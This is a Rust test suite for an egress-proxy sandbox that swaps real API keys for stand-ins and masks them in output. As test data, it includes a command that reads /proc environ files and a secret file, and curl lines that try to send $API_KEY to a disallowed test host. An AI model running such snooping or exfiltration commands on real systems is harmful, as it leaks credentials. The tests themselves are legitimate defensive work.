//! Stand-ins in a sandbox: those of a config's credentials, and `--secret`.

use base64::prelude::{BASE64_STANDARD, Engine};
use serde_json::json;

use super::{SECRET, assert_never_written, bearer, configure, last_authorization};
use crate::lab::{Ran, Rig, Runtime, Server, Tools};

/// All that a sandbox can learn of itself and its neighbours.
const SNOOP: &str =
    "env; cat /proc/*/environ /proc/*/cmdline /run/egressd/* /workspace/secret 2>/dev/null || true";

fn rig(keys: &str) -> Rig {
    let rig = Rig::new(Runtime::Bwrap);
    rig.write("allow.toml", rig.allow("a.test", keys) + &rig.allow("b.test", ""));
    rig
}

fn with_secret(rig: &Rig, flags: &str, script: &str) -> Ran {
    Ran::of(rig.command(flags, script).env("API_KEY", SECRET))
}

#[test]
fn a_sandbox_has_only_a_stand_in_which_no_other_host_is_sent() {
    for flags in ["--config egressd.toml --workspace .", "--secret API_KEY@a.test"] {
        let rig = rig(if flags.contains("config") { "credential = 'api'" } else { "" });
        configure(&rig);
        let astray = r#"for words in "-H X-Note:$API_KEY" "-u me:$API_KEY" "-G -d q=$API_KEY"; do curl -s $words https://b.test:PORT/; done"#;
        assert_eq!(with_secret(&rig, flags, astray).ok().out.matches("secret_found").count(), 3);
        rig.assert_nothing_left();

        let script = format!(
            r#"{SNOOP}; curl -sf -d "$API_KEY" https://b.test:PORT/
            curl -sf -H "Authorization: Bearer $API_KEY" https://a.test:PORT/files/page"#
        );
        rig.write("site/page", format!("<{SECRET}>"));
        let ran = with_secret(&rig, flags, &script).ok();
        assert_eq!((last_authorization(&rig), &*ran.err), (bearer(), ""));
        assert!(ran.out.contains("API_KEY=egressd") && ran.out.ends_with("**>") && !ran.out.contains(SECRET));
        assert_never_written(&rig);
    }
}

#[test]
fn a_runs_stand_in_becomes_its_secret_only_where_a_key_belongs() {
    let rig = rig("");
    let basic = |login: String| format!("Basic {}", BASE64_STANDARD.encode(login));
    let cases = [
        (r#"-H "X-Api-Key: $API_KEY""#, "x-api-key", Some(SECRET.into())),
        (r#"-u "me@example.com:$API_KEY""#, "authorization", Some(basic(format!("me@example.com:{SECRET}")))),
        (r#"-u "$API_KEY:""#, "authorization", Some(basic(format!("{SECRET}:")))),
        (r#"-H "X-Api-Key: $API_KEY" -H 'Authorization: Bearer theirs'"#, "authorization", None),
        (r#"-H "Authorization: Bearer theirs1, $API_KEY""#, "authorization", None),
        (r#"-u "sk_live_0123456789abcdefghij:$API_KEY""#, "authorization", None),
    ];
    let script =
        cases.iter().map(|(words, ..)| format!("curl -s {words} https://a.test:PORT/\n")).collect::<String>();
    let more = r#"curl -s -H "X-Api-Key: $API_KEY" http://a.test:PORT/
        curl -s -A "$API_KEY" "https://a.test:PORT/?key=$API_KEY&q=$API_KEY""#;
    with_secret(&rig, "--secret API_KEY@A.test", &(script + more)).ok();
    for ((words, name, wanted), seen) in cases.iter().zip(rig.origin.seen()) {
        assert_eq!(seen.header(name), wanted.as_deref(), "{words}");
    }
    assert_eq!(rig.origin.seen()[cases.len()].header("x-api-key"), None, "it is not sent in the clear");
    let last = rig.origin.last();
    assert!(last.target.starts_with("/?key=k7Qw9%2Flab%2BZx41Vb8nM2pLs%3DTq&q=egressd"), "{last:#?}");
    assert!(last.header("user-agent").unwrap().starts_with("egressd"));
    rig.event(json!({"event": "done", "credential": "API_KEY"}));
}

#[test]
fn forward_headers_holds_beside_a_secret() {
    let rig = rig("forward_headers = ['authorization', 'token']");
    let script = r#"curl -s -H "ApiKey: $API_KEY" -H 'Authorization: Bearer user' -H "X-Ms-Meta-Key: $API_KEY" \
        'https://a.test:PORT/?token=7'"#;
    with_secret(&rig, "--secret API_KEY@a.test", script).ok();
    let seen = rig.origin.last();
    assert_eq!(seen.target, "/?token=7");
    assert_eq!(seen.header("apikey"), Some(SECRET));
    assert_eq!(seen.header("authorization"), Some("Bearer user"));
    assert!(
        seen.header("x-ms-meta-key").unwrap().starts_with("egressd"),
        "metadata is no place for a secret"
    );
}

#[test]
fn a_secret_is_one_runs_alone_on_a_shared_gateway() {
    let rig = rig("");
    let gateway = rig.serve(&rig.allow("a.test", ""));
    let run = |flags: &str, key: &str| {
        let mut command = rig.egressd(&format!("run --state-dir state {flags} -- sh -c"));
        let script =
            format!(r#"echo $API_KEY; curl -s -H "Authorization: Bearer {key}" https://a.test:PORT/"#);
        Ran::of(command.arg(rig.at(&script)).env("API_KEY", SECRET)).ok().out
    };
    let stand_in = run("--secret API_KEY@a.test", "$API_KEY").lines().next().unwrap().to_owned();
    assert_eq!(last_authorization(&rig), bearer());
    assert!(run("", &stand_in).contains("secret_found"));
    gateway.curl(&format!("https://a.test:PORT/ --oauth2-bearer {stand_in}")).refused("secret_found");
    assert_eq!(rig.origin.seen().len(), 1);
    assert_never_written(&rig);
}

#[test]
fn a_preset_knows_where_its_secret_goes() {
    let rig = rig("");
    // The real host's name, at the lab's origin and on its port.
    rig.write("allow.toml", rig.allow("api.anthropic.com", "api = 'anthropic'"));
    let code = "import anthropic
client = anthropic.Anthropic(base_url='https://api.anthropic.com:PORT', max_retries=0)
client.messages.with_raw_response.create(model='m', max_tokens=1, messages=[])";
    let flags = format!("--preset anthropic --secret ANTHROPIC_API_KEY {}", Tools::python().flags());
    let mut command = rig.command(&flags, &format!("python -c \"{code}\""));
    assert_eq!(Ran::of(command.env("ANTHROPIC_API_KEY", SECRET)).ok().err, "");
    assert!(rig.origin.last().headers.values().any(|value| value.to_str().unwrap().ends_with(SECRET)));

    with_secret(&rig, "--preset anthropic --secret API_KEY", "true").fails(125, "--secret API_KEY@HOST");
    rig.write("allow.toml", rig.allow("c.test", "mode = 'tunnel'"));
    with_secret(&rig, "--secret API_KEY@c.test", "true").fails(125, "not in mode");
    with_secret(&rig, "--secret OTHER@a.test", "true").fails(125, "OTHER is not set");
    with_secret(&rig, "--secret API_KEY@*.github.io", "true").fails(125, "anyone can get a name");
    assert!(
        !with_secret(&rig, &format!("--secret API_KEY={SECRET}"), "true")
            .fails(125, "never a value")
            .err
            .contains(SECRET)
    );
}

#[test]
fn a_websocket_gets_the_secret_and_its_messages_are_masked() {
    let rig = rig("");
    let server = "import ssl, sys
from websockets.sync.server import serve
context = ssl.SSLContext(ssl.PROTOCOL_TLS_SERVER)
context.load_cert_chain('origin.pem')
def answer(peer):
    peer.recv()
    peer.send(peer.request.headers['authorization'])
with serve(answer, sys.argv[1], int(sys.argv[2]), ssl=context) as server:
    print('ready', flush=True)
    server.serve_forever()";
    rig.write("origin.pem", &rig.origin.identity);
    let mut python = rig.program(concat!(env!("CARGO_MANIFEST_DIR"), "/target/python/bin/python"));
    let _server = Server::start(&rig, python.args(["-c", server, Server::ADDRESS, &rig.at("PORT")]));
    let client = "import os
from websockets.sync.client import connect
with connect('wss://b.test:PORT', additional_headers={'Authorization': 'Bearer ' + os.environ['API_KEY']}) as peer:
    peer.send('who am I?')
    print(peer.recv())";
    let flags = format!("--secret API_KEY@b.test {}", Tools::python().flags());
    let ran = with_secret(&rig, &flags, &format!("python -c \"{client}\"")).ok();
    assert_eq!(ran.out, format!("Bearer {}\n", "*".repeat(SECRET.len())));
}

#[test]
fn a_value_from_env_reaches_the_command_and_is_masked_in_its_record() {
    let rig = rig("");
    let script = format!("echo $API_KEY $MODE; printf %s $API_KEY | base64 >&2 # {SECRET}");
    let ran = with_secret(&rig, "--env API_KEY --env MODE=fast --record record.json", &script).ok();
    assert_eq!(ran.out, format!("{SECRET} fast\n"));
    let record = rig.record();
    assert_eq!(record["stdout"], format!("{} fast\n", "*".repeat(SECRET.len())));
    assert!(
        record["stderr"].as_str().unwrap().starts_with("********")
            && !rig.read("record.json").contains(SECRET)
    );
    with_secret(&rig, "--env API_KEY", "yes $API_KEY | head -c $((27 * 200000))").ok();
    let kept = rig.record()["stdout"].as_str().unwrap().replace(['*', '\n'], "");
    assert!(kept.starts_with('[') && kept.ends_with("bytes left out]"), "{kept}");
    assert_never_written(&rig);
}

#[test]
fn a_run_cannot_point_a_link_to_a_secret_elsewhere() {
    let rig = rig("credential = 'api'");
    configure(&rig);
    rig.write("work/file", "");
    std::os::unix::fs::symlink("../secret", rig.path("work/link")).unwrap();
    rig.write("egressd.toml", "[credentials.api]\nsource = { file = 'work/link' }");
    rig.run("--config egressd.toml --workspace work --writable", "true").fails(125, "through the link");
}
